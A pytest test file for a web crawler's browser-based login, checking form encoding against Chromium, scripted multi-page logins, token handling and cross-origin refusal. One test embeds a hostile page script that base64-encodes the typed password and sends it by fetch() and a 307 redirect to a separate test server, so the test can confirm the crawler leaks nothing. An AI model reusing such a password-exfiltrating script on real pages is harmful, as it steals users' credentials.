"""Logins that need a browser, and Chromium as the judge of what a plain login sends."""

import re
from base64 import b64encode

import pytest

from tests.archive.support import everything_in
from tests.render.engines import scripted
from tests.support.server import Reply, redirect

PASSWORD = "pä€ ss~*&wörd☃"
FIELDS = "<input name=user><input type=password name=pin>"
SIGNED_IN = redirect("/", 303, **{"Set-Cookie": "sid=s3ssion-1; HttpOnly"})
CONTROLS = f"""<input name=before value=1 form=f><input name=outside value=1>
<div><form id=f method=post action=/nowhere ENCTYPE></div><input type=hidden name=csrf value="<input é">
{FIELDS}<input name=off value=1 disabled><input name=other value=1 form=g><input value=nameless>
<fieldset disabled><legend><input name=legend></legend><p><input name=in-fieldset></fieldset>
<input type=checkbox name=box checked><input type=checkbox name=box value=2><input type=reset name=r>
<input type=radio name=one value=a checked><input type=radio name=one value=b checked>
<select name=s><option disabled>x<option> a  b </select><input type=hidden name=_charset_>
<select name=m multiple><option selected value=1><option>2<option selected>3</select>
<textarea name=t>\na\nb</textarea><input type=button name=b value=1></form><input name=after value=1>
BUTTON form=f formaction="/session?a=1"></button><button form=f name=second></button>"""


def log_in(crawl, site, tmp_path, *options, password=PASSWORD):
    (tmp_path / "login.txt").write_text(f"user=ann\npin={password}\n")
    login = "--login", f"{site.url}/login", "--login-data=@login.txt"
    return crawl("websearch", "--text", "needle", site.url, *login, *options)


def for_members(asked):
    return "needle" if "sid=s3ssion-1" in asked.headers.get("cookie", "") else redirect("/login")


@pytest.mark.parametrize(
    ("charset", "enctype", "button"),
    [
        ("windows-1252", "", "<input type=submit name=go"),
        ("utf-8", "enctype=multipart/form-data", "<button name=go"),
        ("utf-8", "accept-charset=latin1", "<input type=image name=go formmethod=get"),
    ],
)
def test_a_form_is_sent_as_chromium_sends_it(
    serve, crawl, in_browser, tmp_path, charset, enctype, button
):
    form = CONTROLS.replace("ENCTYPE", enctype).replace("BUTTON", button).encode(charset)
    login = Reply(form, type=f"text/html; charset={charset}")
    site, sent = serve({"/login": login, "/": for_members, "*": SIGNED_IN}), []
    for options in ((), in_browser):
        result = log_in(crawl, site, tmp_path, *options)
        assert result.status == 0, result.stderr
        asked = [each for each in site.pages if each.path.startswith("/session")][-1]
        kind, _, boundary = asked.headers.get("content-type", "").partition("; boundary=")
        sent.append((asked.method, asked.path, kind, asked.body.replace(boundary, "")))
    assert sent[0] == sent[1]


def test_two_pages_with_scripts_and_the_password_goes_nowhere_else(
    serve, crawl, in_browser, tmp_path
):
    elsewhere = serve({"*": ""})
    second = """document.querySelector("form").onsubmit = (event) => {
        event.preventDefault();
        const pin = document.querySelector("#pin").value, coded = btoa(encodeURIComponent(pin));
        fetch(`ELSEWHERE/${coded}`);
        fetch("/bounce", {method: "POST", body: pin});
        setTimeout(async () => {
            const body = sessionStorage.name + pin;
            if ((await fetch("/api", {method: "POST", body})).ok) location = "/";
        }, 2000);
    };""".replace("ELSEWHERE", elsewhere.url)
    accepted = Reply("ok", headers={"Set-Cookie": "sid=s3ssion-1"})
    site = serve(
        {
            "/login": scripted(
                """setTimeout(() => add(`<form action=/name method=post><input name=user
                oninput="sessionStorage.name = value; document.cookie = 'js=1'"></form>`), 500)"""
            ),
            "/name": lambda asked: asked.headers["cookie"] == "js=1" and redirect("/second"),
            "/second": scripted(second, "<form><input id=pin type=password><button></form>"),
            "/bounce": redirect(elsewhere.url, 307),
            "/api": lambda asked: accepted if asked.body == f"ann{PASSWORD}" else Reply("", 401),
            "/": for_members,
        }
    )
    result = log_in(crawl, site, tmp_path, *in_browser, "--archive=a", "-L", "DEBUG")
    assert (result.status, elsewhere.asked) == (0, []), result.stderr
    outputs = result.stdout + result.stderr + everything_in(tmp_path / "a").decode()
    assert not re.search(f"ss~|s3ssion|{b64encode(b'p%C3%A').decode()}", outputs)

    result = log_in(crawl, site, tmp_path, *in_browser, password="wrong")
    assert (result.status, "shows the form again" in result.stderr) == (2, True)
    assert site.paths.count("/api") == 2


def test_an_apps_token_reaches_the_rendered_pages(serve, crawl, in_browser, tmp_path):
    app = """if (localStorage.token) get("/data?" + localStorage.token + localStorage.pin, add);
    else add(`<div>FIELDS<span role=button onclick="enter(this)">Sign in</span></div>`);
    function enter(button) {
        Object.assign(localStorage, {token: "t0ken-of-ann-1", pin: button.previousSibling.value});
        button.parentNode.remove();
    }""".replace("FIELDS", FIELDS)
    site = serve({"*": scripted(app), "/data?t0ken-of-ann-1undefined": "needle t0ken-of-ann-1"})
    result = log_in(crawl, site, tmp_path, *in_browser)
    assert [row["line"] for row in result.rows] == ["needle •••"], result.stderr


def test_a_form_for_another_origin_is_not_sent(serve, crawl, in_browser, tmp_path):
    elsewhere = serve({"*": SIGNED_IN})
    site = serve({"/login": f"<form method=post action={elsewhere.url}>{FIELDS}<button></form>"})
    result = log_in(crawl, site, tmp_path, *in_browser)
    assert (result.status, elsewhere.url in result.stderr, elsewhere.asked) == (2, True, [])


def test_a_login_that_never_asks_for_the_password_fails(serve, crawl, in_browser, tmp_path):
    form = "<form method=post action=/name><input name=user><button></form>"
    unknown = Reply("We know no such reader.", headers={"Set-Cookie": "guest=1"})
    site = serve({"/login": form, "/name": unknown, "/": "needle"})
    result = log_in(crawl, site, tmp_path, *in_browser)
    assert (result.status, "no form asked for pin" in result.stderr) == (2, True)
